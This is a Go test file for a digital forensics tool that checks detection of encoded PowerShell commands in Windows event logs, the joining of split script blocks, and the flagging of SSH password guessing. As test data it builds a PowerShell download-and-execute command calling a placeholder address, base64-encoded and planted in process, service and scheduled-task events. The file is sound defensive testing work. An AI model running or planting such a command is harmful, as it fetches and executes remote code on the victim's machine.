package verify_test

import (
	"bytes"
	"encoding/base64"
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/daubert-dfir/daubert/internal/artifact"
	"github.com/daubert-dfir/daubert/internal/artifact/event"
	"github.com/daubert-dfir/daubert/internal/casefile"
	"github.com/daubert-dfir/daubert/internal/casefile/finding"
	"github.com/daubert-dfir/daubert/internal/format/evtx"
	"github.com/daubert-dfir/daubert/internal/testkit/corpus"
	"github.com/daubert-dfir/daubert/internal/testkit/triagetest"
)

var noon = time.Date(2025, 3, 4, 12, 0, 0, 0, time.UTC)

// logged makes an event of pairs of names and values.
func logged(provider, channel string, id uint16, pairs ...string) evtx.Draft {
	d := evtx.Draft{Time: noon, Provider: provider, Channel: channel, Computer: "WEB01", EventID: id}
	for pair := range slices.Chunk(pairs, 2) {
		d.Data = append(d.Data, evtx.Data{Name: pair[0], Value: pair[1]})
	}
	return d
}

func sysmonStart(parent, image, command string) evtx.Draft {
	return logged(artifact.Sysmon, artifact.Sysmon+"/Operational", 1, "Image", image, "CommandLine", command, "ParentImage", parent)
}

func logOf(t *testing.T, drafts ...evtx.Draft) string {
	var log bytes.Buffer
	if err := evtx.Write(&log, drafts); err != nil {
		t.Fatal(err)
	}
	return log.String()
}

func folderWith(t *testing.T, files map[string]string) string {
	folder := t.TempDir()
	for name, content := range files {
		if err := os.WriteFile(filepath.Join(folder, name), []byte(content), 0o644); err != nil {
			t.Fatal(err)
		}
	}
	return folder
}

func encoded(ascii string) string {
	return base64.StdEncoding.EncodeToString([]byte(strings.Join(strings.Split(ascii, ""), "\x00") + "\x00"))
}

// rulesIn names the rules behind the findings that stand.
func rulesIn(findings []*finding.Finding) (titles []string) {
	for _, f := range findings {
		for _, rule := range f.Rules {
			if f.Stands() {
				titles = append(titles, rule.Title)
			}
		}
	}
	slices.Sort(titles)
	return slices.Compact(titles)
}

func TestEncodedCommandIsFoundAndCited(t *testing.T) {
	const (
		script   = "iex (New-Object Net.WebClient).DownloadString('http://203.0.113.9/a')"
		asScript = "PowerShell script downloads or unpacks code and runs it"
	)
	command := "powershell.exe -nop -EnCo " + encoded(script)
	task := "<Task><Actions><Exec><Command>pwsh</Command><Arguments>-e " + encoded(script) + "</Arguments></Exec></Actions></Task>"
	for name, c := range map[string]struct {
		draft evtx.Draft
		rules []string
	}{
		"start":   {sysmonStart(`C:\a.exe`, `C:\b.exe`, command), []string{asScript, "PowerShell command downloads and runs code"}},
		"service": {logged("Service Control Manager", "System", 7045, "ServiceName", "a", "ImagePath", command), []string{asScript}},
		"task":    {logged(artifact.Auditing, "Security", 4698, "TaskName", `\a`, "TaskContent", task), []string{asScript}},
		"classic": {
			logged("PowerShell", "Windows PowerShell", 400, "", "Available", "", "None",
				"", "\tHostApplication="+command+"\r\n\tEngineVersion=5.1"),
			[]string{asScript, "Encoded command in the classic PowerShell log"},
		},
	} {
		t.Run(name, func(t *testing.T) {
			h := open(t, folderWith(t, map[string]string{"log.evtx": logOf(t, c.draft)}))
			findings, err := h.gate.Snapshot().Findings()
			if err != nil {
				t.Fatal(err)
			}
			for _, rule := range c.rules {
				if !slices.Contains(rulesIn(findings), rule) {
					t.Errorf("%q is not among %q", rule, rulesIn(findings))
				}
			}
			if !strings.Contains(asJSON(findings[0].Indicators), "http://203.0.113.9/a") {
				t.Errorf("indicators: %v", findings[0].Indicators)
			}
			r := h.records(casefile.Query{AnyOf: []string{"203.0.113.9"}})[0]
			if e, _ := artifact.EventOf(r); e.Get(event.Script) != script {
				t.Errorf("script.text is %q", e.Get(event.Script))
			}
			for address, want := range map[string]finding.Verdict{"203.0.113.9": finding.Supported, "203.0.113.8": finding.Contradicted} {
				claim := `{'says':'recorded','record':'` + r.ID() + `','fields':{'decoded_script':'` + address + `'}}`
				f := h.submit("test", `{'title':'t','claims':[`+claim+`]}`)
				if f.Claims[0].Verdict != want {
					t.Errorf("%s is %s", address, f.Claims[0].Verdict)
				}
			}
		})
	}
}

func TestScriptBlockInPartsIsFoundAsWhole(t *testing.T) {
	_, whole := triagetest.Case(t, corpus.Path(t, "faults/script-block-parts/whole.evtx"))
	_, parts := triagetest.Case(t, corpus.Path(t, "faults/script-block-parts/parts.evtx"))
	if want, got := rulesIn(whole.Findings), rulesIn(parts.Findings); len(want) == 0 || !slices.Equal(got, want) {
		t.Errorf("got %q, want %q", got, want)
	}
}

func TestPartsAreJoinedInLogsAndExports(t *testing.T) {
	const provider = "Microsoft-Windows-PowerShell"
	var drafts []evtx.Draft
	var export string
	// Out of order, among another block's, repeated, and without the third.
	parts := [][3]string{{"a", "2", "13.9'"}, {"b", "1", "other"}, {"a", "1", "'203.0.1"}, {"a", "4", "end"}, {"a", "1", "'203.0.1"}}
	for _, part := range parts {
		drafts = append(drafts, logged(provider, provider+"/Operational", 4104,
			"ScriptBlockId", part[0], "MessageNumber", part[1], "MessageTotal", "4", "ScriptBlockText", part[2]))
		export += fmt.Sprintf(`<Event xmlns="http://schemas.microsoft.com/win/2004/08/events/event"><System><Provider Name="%s"/>`+
			`<EventID>4104</EventID><TimeCreated SystemTime="2025-03-04T12:00:00Z"/><Channel>%[1]s/Operational</Channel>`+
			`<Computer>WEB01</Computer></System><EventData><Data Name="ScriptBlockId">%s</Data><Data Name="MessageNumber">%s</Data>`+
			`<Data Name="MessageTotal">4</Data><Data Name="ScriptBlockText">%s</Data></EventData></Event>`+"\n",
			provider, part[0], part[1], part[2])
	}
	for name, content := range map[string]string{"log.evtx": logOf(t, drafts...), "log.xml": export} {
		h := open(t, folderWith(t, map[string]string{name: content}))
		stored := h.records(casefile.Query{AnyOf: []string{"203.0.113.9"}})
		if len(stored) != 1 {
			t.Fatalf("%s: %d records", name, len(stored))
		}
		r, err := h.gate.Record(t.Context(), stored[0].ID())
		if err != nil || asJSON(r) != asJSON(stored[0]) || !strings.Contains(asJSON(r), `"joined_script":["'203.0.113.9'","end"]`) {
			t.Errorf("%s: %s (%v), stored as %s", name, asJSON(r), err, asJSON(stored[0]))
		}
	}
}

func TestRulesNameTheClassicLogsDetails(t *testing.T) {
	folder := corpus.Path(t, "faults/powershell-classic-fields")
	_, result := triagetest.Case(t, filepath.Join(folder, "ps.evtx"), filepath.Join(folder, "rules"))
	for _, rule := range []string{"want1_hostapp", "want1_data", "want1_engine"} {
		if !slices.Contains(rulesIn(result.Findings), rule) {
			t.Errorf("%s is not among %q", rule, rulesIn(result.Findings))
		}
	}
}

func TestGuessingIsReportedThoughItNeverWorked(t *testing.T) {
	_, result := triagetest.Case(t, corpus.Path(t, "faults/ssh-guessing"))
	if got := rulesIn(result.Findings); !slices.Equal(got, []string{"Password guessing over SSH"}) {
		t.Errorf("%q", got)
	}
}
